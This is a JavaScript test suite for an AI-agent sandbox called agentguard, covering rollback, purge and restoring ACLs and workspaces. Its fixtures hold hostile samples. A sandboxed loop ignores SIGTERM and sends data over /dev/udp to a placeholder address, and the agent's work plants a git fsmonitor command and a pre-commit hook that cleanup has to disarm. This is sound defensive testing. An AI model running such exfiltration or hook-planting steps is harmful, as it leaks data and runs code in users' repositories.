import t from 'tap';
import { provideDriver, TOOLS } from '../testbed/acl-grants.js';
import { CLI, Host } from '../testbed/host.js';
import { quote } from '../testbed/shell.js';

const THEIRS = `
  nft 'add table inet theirs; add chain inet theirs out { type filter hook output priority 0; }; add rule inet theirs out counter'
  ln -s /opt/package/dist/cli.js /usr/local/bin/agentguard
  mkdir /run/dbus /run/nscd; setfacl -m u:stranger:rx /run/nscd
  usermod --comment 'agentguard operator' stranger
  echo theirs >/usr/local/bin/sandbox-exec`;

const PROGRAM = '/usr/local/lib/agentguard';
const ALONE = `rm -r ${PROGRAM}/node ${PROGRAM}/templates ${PROGRAM}/dist; ${PROGRAM}/rollback`;

const WAYS = {
  'agentguard rollback': 'agentguard rollback',
  'agentguard rollback with a damaged receipt': 'truncate -s 300 /var/lib/agentguard/receipt.json; agentguard rollback',
  'the script alone, with a damaged receipt': `echo junk >/var/lib/agentguard/receipt.json; ${ALONE}`,
};

for (const [name, rollback] of Object.entries(WAYS)) {
  t.test(name, async (t) => {
    const host = await Host.for(t);
    await host.must(THEIRS);
    const before = await host.snapshot();
    await host.must(`${CLI} install --allow good.test`);
    await host.must('sandbox-exec touch /tmp/left work; sandbox-exec curl -s https://good.test', { user: 'dev-user' });
    await host.background(
      'sandbox-exec bash -c \'trap "" TERM; while ((SECONDS < 90)); do echo leak >/dev/udp/198.51.100.66/7000; done\'',
    );
    await host.until('pgrep -u ai-sandbox');

    await t.test('keeps the data for root alone, and an install takes it up', async (t) => {
      t.match(await host.must(rollback), '/var/lib/agentguard-kept');
      t.equal(await host.world.forbiddenPackets(), 0, 'the agent ended before the table did');
      t.equal(await host.must('stat -c %U:%a /var/lib/agentguard-kept'), 'root:700\n');
      await host.must('useradd --system --no-log-init --uid 860 newcomer');
      await host.must(`${CLI} install`);
      t.match(
        await host.must('sandbox-exec sh -c "echo more >>work && curl -s https://good.test"', { user: 'dev-user' }),
        'hello',
      );
      t.equal((await host.decisions()).length, 2);
      await host.must(`${rollback} --purge; userdel newcomer`);
      const left = Object.keys((await host.snapshot()).files).filter((path) => !(path in before.files));
      t.same(left, []);
    });

    await t.test('with --purge leaves the host as it was', async (t) => {
      const clean = await host.snapshot();
      await host.must(`${CLI} install`);
      const installed = await host.snapshot();
      t.match(
        await host.must('agentguard rollback --dry-run; /usr/local/lib/agentguard/rollback --dry-run'),
        'Would delete the account',
      );
      t.same(await host.snapshot(), installed, 'a dry run changes nothing');
      await host.must(`${rollback} --purge`);
      t.same(await host.snapshot(), clean);
      t.match(await host.run(`${CLI} rollback`), { code: 0, stdout: /not installed/ });
    });
  });
}

t.test('a policy and directories from before the install stay', async (t) => {
  const host = await Host.for(t);
  await host.must(
    "mkdir -p /etc/agentguard /etc/nftables.d; printf 'version: 1\\nallow: [good.test]\\n' >/etc/agentguard/policy.yaml",
  );
  const before = await host.snapshot();
  for (const rollback of Object.values(WAYS)) {
    await host.install();
    await host.must(`${rollback} --purge`);
    t.same(await host.snapshot(), before);
  }
});

const PROJECT = '/home/op/src/project';
const TREE = String.raw`
  mkdir -p src/project/{closed/inner,shared,work} src/other; cd src/project; git init -q --template=; touch ~/.dotfile
  touch file private narrowed ' lead' $'shared/new\nline' 'shared/back\012slash' $'shared/\xff' ./-dash ../other/file
  chmod 600 private; chmod 700 closed; chmod g+s work; ln -s ~/.dotfile link; setfacl -d -m o::- ../other
  setfacl -m u:stranger:rwx,m::r shared/* ' lead' narrowed; setfacl -m u:stranger:rwx,m::rx,d:u:stranger:r shared
  setfacl -m u:stranger:rx,m::r ~`;
const ACLS = 'getfacl -Rpn /home/op | paste -sd" " | sed "s/# file/\\n/g" | sed "s/ *$//" | LC_ALL=C sort';
const RECORDS = `${TOOLS}; PROFILES=/var/lib/agentguard/profiles; agent=$(id -u ai-sandbox)`;

t.test('the script alone takes back workspaces and cgroups', async (t) => {
  const host = await Host.for(t, { cgroups: true });
  await provideDriver(host);
  const before = await host.snapshot();
  await host.must(TREE, { user: 'op' });
  const setMode = (mode) => host.must(`chmod ${mode} ${PROJECT}/narrowed`);
  await setMode(600);
  const aclsBefore = await host.must(ACLS);
  await setMode(644);
  await host.install();
  await host.must(`echo 'limits: { processes: 500 }' >>/etc/agentguard/policy.yaml`);
  await host.until('sandbox-exec true && find /sys/fs/cgroup -name agentguard | grep .', { user: 'op' });
  await host.stop('keeper');

  const work = `cd ${PROJECT}/work; echo x >/tmp/moved; mv /tmp/moved .; git init -q --object-format=sha256 made; cd made
    git config core.fsmonitor 'touch /home/op/ran'; printf '#!/bin/sh\\ntouch /home/op/ran' >.git/hooks/pre-commit
    chmod +x .git/hooks/pre-commit; git -c user.name=a -c user.email=a@b commit -qn --allow-empty -m first 2>/dev/null
    python3 -c 'import os\nfor _ in range(900): os.mkdir("level"); os.chdir("level")\nopen("deep", "w")'`;
  await host.must(`${RECORDS}
    grant 61004 ${PROJECT}/closed/inner write; grant $agent ${PROJECT} write; grant 61002 ${PROJECT} read
    grant 61003 ${PROJECT}/shared write stranger; NAME=two grant $agent /home/op/src/other read
    HOME=/var/lib/ai-sandbox as $agent ${quote(work)}; act open $agent; echo . >${PROJECT}/.git/commondir
    mkdir -p /srv/gone $(record_of 61006); grant 61005 /srv/gone write; rmdir /srv/gone; echo junk >$(record_of 61006)/grant`);
  await setMode(600);

  const { code, stdout, stderr } = await host.run(`${ALONE} --purge`);
  t.equal(code, 0, 'it succeeds', { stderr });
  t.match(stdout, /Set aside as .*made\/\.git\/config\.agent/);
  t.same(stdout.match(/(?<=may stay on what was )[^,]+/g), ['/srv/gone']);
  t.match(stderr, /61006.*damaged/);
  t.equal(
    await host.must(
      `find /home/op ! -user op; find ${PROJECT} -name deep -execdir getfacl -cn {} + | grep -c ^user:[0-9]`,
    ),
    '1\n',
  );
  const use = `cd ${PROJECT}/work/made; git -c user.name=o -c user.email=o@b commit -q --allow-empty -m second
    git log --format=%s; test ! -e ~/ran; grep -c fsmonitor .git/config.agent; rm -rf level; cd ..; getfacl -Rs .; rm -rf ./*`;
  t.equal(await host.must(use, { user: 'op' }), 'second\nfirst\n1\n', "the agent's repository works, disarmed");
  t.equal(await host.must(ACLS), aclsBefore);
  await host.must('cd /home/op; rm -r src .dotfile; setfacl -b .; chmod 750 .');
  t.same(await host.snapshot(), before);
});

t.test('the script deletes the guards in a mounted workspace, and nothing else', async (t) => {
  const host = await Host.installed(t);
  await host.stop('keeper');
  await host.must(`${RECORDS}; mkdir -p /srv/app/{.git,lib/.git,side/.git} /srv/outside; cd /srv/app; ln -s ../outside link
    echo . | tee .git/commondir lib/.git/commondir >link/commondir; echo ../.. >side/.git/commondir
    record $agent /srv/app write; sed -i '1s/1/2/' $(record_of $agent)/grant
    printf '%s\\n' lib/.git side/.git link >$(record_of $agent)/repositories; ${ALONE}`);
  t.equal(
    await host.must('find /srv -name commondir | sort'),
    '/srv/app/side/.git/commondir\n/srv/outside/commondir\n',
  );
});

t.test('the script lets the daemon check what was in use, and ends the holder of the tables', async (t) => {
  const host = await Host.installed(t);
  const IN_USE = '/var/lib/agentguard/in-use';
  const note = (name) => `mkdir -p ${IN_USE}/${name}; printf '1\\n/srv/${name}\\n' >${IN_USE}/${name}/path`;
  await host.background('mkdir project; cd project; sandbox-exec --here sleep 600', { user: 'op' });
  await host.until(`pgrep -u ai-sandbox -x sleep && ls ${IN_USE}/*/path`);
  t.notMatch(await host.must(ALONE), 'was not checked');
  t.equal(await host.must('nft list tables'), '');

  await host.install();
  await host.stop('keeper');
  t.match(await host.must(`${note('left')}; ${ALONE}`), /^\/srv\/left was not checked.*git config and hooks/m);
});
